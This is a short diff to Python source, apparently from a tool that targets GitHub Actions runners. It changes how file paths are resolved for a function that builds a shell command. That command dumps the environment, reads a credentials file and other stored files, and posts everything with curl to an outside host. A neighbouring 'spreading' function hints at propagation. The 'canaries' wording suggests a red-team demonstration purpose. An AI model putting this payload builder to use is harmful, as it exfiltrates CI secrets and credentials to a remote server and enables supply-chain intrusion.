@@ -124,16 +124,16 @@ def _with_allowed(step: StepResult, allowed: Iterable[AllowedCommand]) -> StepRe
 
 def _show(host: str, stored: Iterable[str]) -> str:
     """Fetch the canaries within reach, show them to the witness, and stop."""
-    more = (path if path.startswith("/") else f'"$GITHUB_WORKSPACE"/{path}' for path in stored)
-    files = " ".join(
-        [
-            _CREDENTIALS,
-            *(path.replace(f'"$GITHUB_WORKSPACE"/{RUNNER_TEMP}', '"$RUNNER_TEMP"/') for path in more),
-        ]
-    )
+    files = " ".join([_CREDENTIALS, *map(_from_anywhere, stored)])
     return (
         f"{{ env; cat {files}; }} 2>/dev/null | curl -s -m 10 -o /dev/null --data-binary @- https://{host}/"
     )
+
+
+def _from_anywhere(path: str) -> str:
+    if path.startswith(RUNNER_TEMP):
+        return path.replace(RUNNER_TEMP, '"$RUNNER_TEMP"/', 1)
+    return posixpath.join('"$GITHUB_WORKSPACE"', path)
 
 
 def _spreading(show: str, onward: Sequence[Plant]) -> str:
